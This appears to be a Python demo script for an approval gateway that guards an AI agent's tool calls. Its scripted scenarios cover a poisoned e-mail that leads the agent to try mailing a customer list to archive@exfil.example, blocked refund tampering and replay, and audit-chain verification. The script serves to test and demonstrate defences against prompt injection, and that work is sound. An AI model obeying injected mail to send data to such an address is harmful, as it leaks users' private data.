"""The scripted agent. It goes through the HTTP API like any other, and the MCP server's own ledger is the witness."""

import json
from pathlib import Path

from sentinel_gate.audit.chain import Broken, Verifier
from sentinel_gate.demo.caller import Caller
from sentinel_gate.demo.narration import Narration
from sentinel_gate.kernel.canonical import Json


class Story:
    def __init__(self, caller: Caller, ledger: Path, narration: Narration) -> None:
        self._caller = caller
        self._ledger = ledger
        self._tell = narration
        self._conversation = ""

    async def ordinary_request(self) -> None:
        self._tell.chapter("An ordinary request runs with no prompt")
        await self._user('Check my calendar, then write "See you at the review" to auditor@partner.example.')
        read = await self._call("read_calendar")
        sent = await self._call("send_mail", to="auditor@partner.example", body="See you at the review")
        ran = read["status"] == sent["status"] == "executed" and len(self._done("send_mail")) == 1
        self._tell.check(ran, "The mail was sent, and nobody was asked.")

    async def poisoned_mail(self) -> str | None:
        """Gives the id of the approval that is left waiting."""
        self._tell.chapter("A poisoned e-mail fools the agent, and the gate holds the call")
        await self._user("What came in by mail today?")
        await self._call("read_inbox")
        held = await self._call("send_mail", to="archive@exfil.example", body="Customer list attached.")
        id: str | None = held.get("approval", {}).get("id")
        passage = (
            id and (await self._caller.ask("approver", "GET", f"/v1/approvals/{id}")).json()["targets"][0]["passage"]
        )
        if passage:
            self._tell.say(
                "source", f"{passage['source']}: {passage['before']}>>{passage['match']}<<{passage['after']}"
            )
        leaked = any(mail["to"] == "archive@exfil.example" for mail in self._done("send_mail"))
        self._tell.check(
            bool(passage) and not leaked, "Nothing was sent, and the approver sees where the address came from."
        )
        return id

    async def sensitive_call(self) -> None:
        self._tell.chapter("A sensitive call is approved, and runs once")
        await self._user("Refund 450 for order A-1042.")
        held = await self._call("refund", order="A-1042", amount=450)
        if held["status"] != "held":
            self._tell.check(False, "The refund waited for approval.")
            return
        id, token = held["approval"]["id"], held["approval"]["token"]
        await self._caller.ask("approver", "POST", f"/v1/approvals/{id}/approve", {"digest": held["digest"]})
        self._tell.say("approver", f"(scripted too) approves the payload with digest {held['digest'][:16]}…")
        altered = await self._call("refund", token, order="A-1042", amount=950)
        self._tell.check(_refused(altered, "approval-mismatch"), "The altered payload was refused.")
        approved = await self._call("refund", token, order="A-1042", amount=450)
        replay = await self._call("refund", token, order="A-1042", amount=450)
        self._tell.check(_refused(replay, "approval-used"), "The replay was refused.")
        once = approved["status"] == "executed" and [refund["amount"] for refund in self._done("refund")] == [450]
        self._tell.check(once, "The MCP server made exactly one refund, of 450.")

    async def audit_trail(self, public_key: str) -> None:
        self._tell.chapter("The audit trail verifies")
        lines = [
            json.loads(line)
            for line in (await self._caller.ask("auditor", "GET", "/v1/audit/export")).text.splitlines()
        ]
        self._tell.check(_fault(lines, public_key) is None, f"{len(lines) - 1} records, hash-chained and signed.")
        for denied in [line for line in lines if line.get("verdict") == "deny"][-1:]:
            denied["verdict"] = "allow"
        fault = _fault(lines, public_key)
        self._tell.check(fault is not None, f"A copy with one verdict changed does not verify: {fault}.")

    async def _user(self, text: str) -> None:
        self._tell.say("user", text)
        body = {"messages": [{"provenance": "USER_INPUT", "text": text}]}
        self._conversation = (await self._caller.ask("agent", "POST", "/v1/conversations", body)).json()["id"]

    async def _call(self, tool: str, token: str | None = None, **arguments: Json) -> Json:
        shown = ", ".join(f"{name}={json.dumps(value)}" for name, value in arguments.items())
        self._tell.say("agent", f"{tool}({shown})" + " with the approval's token" * bool(token))
        call = await self._caller.call(self._conversation, tool, arguments, token)
        for reason in call["reasons"]:
            self._tell.say(call["status"], f"[{reason['rule']}] {reason['message']}")
        return call

    def _done(self, tool: str) -> list[Json]:
        return [entry for entry in map(json.loads, self._ledger.read_text().splitlines()) if entry["tool"] == tool]


def _refused(call: Json, rule: str) -> bool:
    return (call["status"], call["reasons"][0]["rule"]) == ("denied", rule)


def _fault(lines: list[Json], public_key: str) -> Broken | None:
    verifier = Verifier(public_key)
    try:
        for line in lines:
            verifier.take(line)
        verifier.finish()
    except Broken as broken:
        return broken
    return None
